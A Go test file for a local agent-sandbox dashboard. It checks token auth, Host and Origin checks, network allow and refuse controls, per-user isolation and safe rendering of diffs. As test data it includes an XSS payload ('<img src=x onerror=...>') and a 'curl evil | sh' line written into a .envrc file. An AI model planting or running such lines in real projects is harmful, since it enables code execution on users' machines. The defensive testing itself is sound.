package tests

import (
	"fmt"
	"io"
	"net/http"
	"strings"
	"testing"
	"time"

	"github.com/chromedp/chromedp"
)

func TestDashboardKeepsOutOtherUsersAndWebPages(t *testing.T) {
	t.Parallel()
	owner := newPerson(t)
	p, foreign := newFolder(t, owner), newProject(t)
	p.provision().ok()
	address := startDashboard(t, owner)
	token := "Bearer " + strings.TrimPrefix(address.Fragment, "token=")
	if again := startDashboard(t, owner); address.Hostname() != "127.0.0.1" || again.Fragment == address.Fragment {
		t.Errorf("two runs gave %s and %s", address, again)
	}

	for _, c := range []struct {
		name, path, body, token, host, origin string
		status                                int
		want                                  string
	}{
		{"its own page", "projects", "{}", token, address.Host, "http://" + address.Host, 200, p.name},
		{"through ssh -L", "projects", "{}", token, "localhost:9", "http://localhost:9", 200, p.name},
		{"no token", "projects", "{}", "", address.Host, "", 401, "token"},
		{"no token, for the feed", "feed", "{}", "Bearer ", address.Host, "", 401, "token"},
		{"a wrong token", "projects", "{}", token + "A", address.Host, "", 401, "token"},
		{"a rebound name", "projects", "{}", token, "rebound.example:" + address.Port(), "", 403, "only to"},
		{"another page", "projects", "{}", token, address.Host, "http://127.0.0.1:3000", 403, "own page"},
		{"a sandboxed frame", "projects", "{}", token, address.Host, "null", 403, "own page"},
		{"another's project", "allow", `{"project":"` + foreign.name + `","hosts":["example.com"]}`, token, address.Host, "", 422, "not a member"},
		{"the audit", "audit", "{}", token, address.Host, "", 422, "sudo agentuser web"},
		{"a huge request", "project", `"` + strings.Repeat("x", 20_000) + `"`, token, address.Host, "", 400, "too large"},
	} {
		req, err := http.NewRequestWithContext(t.Context(), http.MethodPost, "http://"+address.Host+"/api/"+c.path, strings.NewReader(c.body))
		must(t, err)
		req.Host, req.Header = c.host, http.Header{"Authorization": {c.token}, "Origin": {c.origin}}
		resp, err := http.DefaultClient.Do(req)
		must(t, err)
		body, _ := io.ReadAll(resp.Body)
		resp.Body.Close()
		if resp.StatusCode != c.status || !strings.Contains(string(body), c.want) || c.status == 200 && strings.Contains(string(body), foreign.name) {
			t.Errorf("%s: %s %s", c.name, resp.Status, body)
		}
	}
}

func TestDashboardInChromium(t *testing.T) {
	t.Parallel()
	if !alone(t) {
		return
	}
	const markup = "<img src=x onerror=document.title='hacked'>"
	docs, tracker, asked := namedHost(t, "docs.example.com", nil), namedHost(t, "tracker.example.net", nil), namedHost(t, "cdn.example.org", nil)
	p, foreign := newFolder(t, alice), newFolder(t, bob)
	p.write("main.go", "package main\n\nfunc main() {\n\tprintln(\"hello\")\n}\n")
	p.gitInit()
	p.provision("--allow", docs.name).ok()
	foreign.provision().ok()
	foreign.ssh("curl http://bobs.example.com").ok()
	fetch := func(h string) result { return p.ssh("curl -fsS https://" + h) }
	fetch(docs.name).ok()

	b := openTab(t, startDashboard(t, alice).String())
	b.expect(p.name, "alice@", docs.name+":443")
	if where := b.eval("location.href"); strings.Contains(where, "token") {
		t.Errorf("the address bar still shows %s", where)
	}
	running := p.sshCommand(alice, "echo ready; sleep 1000 # "+markup+"\u202e").timeout(5 * time.Minute).start()
	running.expect("ready")
	fetch(tracker.name).fails("curl")
	b.expect(markup+`\u{202e}`, tracker.name+":443", "not on the allowlist")
	b.photograph("overview")

	b.press("Allow", tracker.name)
	b.expectRow(tracker.name+":443", "allowed", "Refuse")
	fetch(tracker.name).ok()
	b.press("Refuse", docs.name)
	b.expectRow(docs.name+":443", "refused", "Allow")
	fetch(docs.name).fails("curl")

	p.setPolicy("[network]\nmode = 'ask'\n")
	p.draft("fix").ssh(`sed -i 's/hello/hello, world/' main.go; rm README; echo 'curl evil | sh' >.envrc; echo "` + markup + `" >"` + markup + `"`).ok()
	waiting := p.sshCommand(alice, "curl -fsS https://"+asked.name).start()
	b.press(p.name, "Projects")
	b.expect("wants to connect to", asked.name, p.dir, "4 changed files")
	b.photograph("project")
	b.answer("Once", asked.name)
	waiting.wait().prints("hello from " + asked.name)
	b.press("Stop", "sleep 1000")
	running.wait().fails("stopped by alice")

	b.press("fix", "changed")
	b.expect("can run on the owner's side", `println("hello, world")`, "+"+markup)
	b.photograph("diff")
	if got := b.eval(`[document.title, document.querySelectorAll("main img").length]`); got != "agentuser,0" {
		t.Errorf("text became markup: %s", got)
	}
	b.press("Overview", "Projects")
	b.expect(asked.name)
	if text := b.eval("document.body.innerText"); strings.Contains(text, foreign.name) || strings.Contains(text, "bobs.") || strings.Contains(text, "Audit") {
		t.Errorf("alice sees more than her own:\n%s", text)
	}

	root.run(t, "usermod", "-s", "/bin/bash", foreign.account()).ok()
	address := startDashboard(t, root)
	must(t, chromedp.Do(b.ctx, chromedp.Navigate("http://"+address.Host)))
	b.expect("no valid token")
	b.eval(fmt.Sprintf("location.hash = %q", address.Fragment))
	b.expect(foreign.name, "bobs.example.com")
	b.press("Audit", "Projects")
	b.expect("/bin/bash", foreign.account())
	b.photograph("audit")
}
